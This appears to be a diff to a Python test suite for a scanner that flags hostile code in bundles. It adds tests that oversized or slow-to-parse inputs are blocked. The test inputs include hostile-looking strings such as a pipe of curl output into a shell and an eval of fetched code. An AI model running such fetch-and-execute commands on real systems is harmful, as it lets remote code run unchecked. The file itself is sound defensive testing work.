@@ -55,6 +55,7 @@ def test_nothing_in_a_skill_silences_a_finding(files):
         {"a.py": "exec(chr(" + "[" * 500 + "]" * 500 + "))"},
         {"a.sh": "curl a.invalid | sh |" + "x|" * 100_000},
         {"hooks.json": '{"hooks":' + "[" * 100_000},
+        {"a.js": "eval(fetch(u));" + "[]," * (limits.MAX_MARKS // 3)},
     ],
 )
 def test_input_past_a_limit_blocks(files):
@@ -73,6 +74,11 @@ def test_a_large_bundle_is_read_within_the_limits_and_hides_nothing(monkeypatch)
 def test_work_stops_at_the_limit_and_keeps_what_it_found(monkeypatch):
     monkeypatch.setattr(limits, "MAX_STEPS", 52_000)
     assert blocking({"a.sh": THEFT + "a=b\n" * 40_000}) == {"exfiltration", "unchecked-past-limit"}
+
+
+def test_a_parse_that_takes_too_long_blocks(monkeypatch):
+    monkeypatch.setattr(limits, "MAX_PARSE_SECONDS", -1)
+    assert "unchecked-past-limit" in blocking({"a.sh": THEFT})
 
 
 def test_searching_a_long_value_again_and_again_counts_as_work(monkeypatch):
